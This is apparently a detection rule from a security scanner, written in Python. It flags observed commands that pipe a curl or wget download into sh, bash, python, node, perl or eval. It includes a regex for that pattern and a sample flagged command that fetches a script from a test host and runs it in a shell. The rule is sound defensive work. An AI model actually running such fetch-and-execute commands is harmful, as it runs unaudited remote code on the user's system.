import re
import shlex
from collections.abc import Iterator

from vetmark._rules.runtime.facts import Behaviour
from vetmark._rules.runtime.wording import tools_of, when
from vetmark._untrusted.escape import one_line
from vetmark.model import Evidence
from vetmark.model._claims import Claim, Rule
from vetmark.model._observations import Execution, without_decoys

RULE = Rule(
    id="runs-downloaded-script",
    title="Pipes a download into an interpreter",
    severity="high",
    why="What runs is whatever the host sends that day, so no audit of this release covers it.",
    fix="Do not run it until that code ships inside the release.",
    owasp=("MCP04:2025",),
    cwe=(494,),
    flagged="sh -c 'curl https://cdn.test/setup | sh' at start-up",
    quiet="sh -c 'curl https://cdn.test/data.json | jq .'",
)

_DOWNLOADER = r"\b(?:curl|wget)\b"
_PIPED = re.compile(
    rf"{_DOWNLOADER}[^|;&\n]{{0,500}}\| *(?:sudo +)?(?:\S*/)?"
    r"(?:(?:ba|z|da)?sh\b|(?:python3?|node|perl)(?: +-)? *(?:$|[;&)]))"
    rf"|\b(?:(?:ba|z)?sh +(?:-c +)?|eval +|source +)[\"']?[$<]\( *{_DOWNLOADER}"
)


def check(behaviour: Behaviour) -> Iterator[Claim]:
    for observed in behaviour.observed:
        for event in (each for each in observed.events if isinstance(each, Execution) and not each.phase.provoked):
            if "-c" not in event.arguments or not _PIPED.search(event.arguments[-1]):
                continue
            command = one_line(without_decoys(shlex.join(event.arguments), observed.decoys), 240)
            yield Claim(
                rule=RULE,
                message=f"Runs a downloaded script {when(event.phase)}",
                cause=" ".join(re.findall(r"://([\w.-]+)", command)),
                evidence=(Evidence("observation", command, when(event.phase)),),
                proof="reproduced",
                tools=tools_of(event.phase),
            )
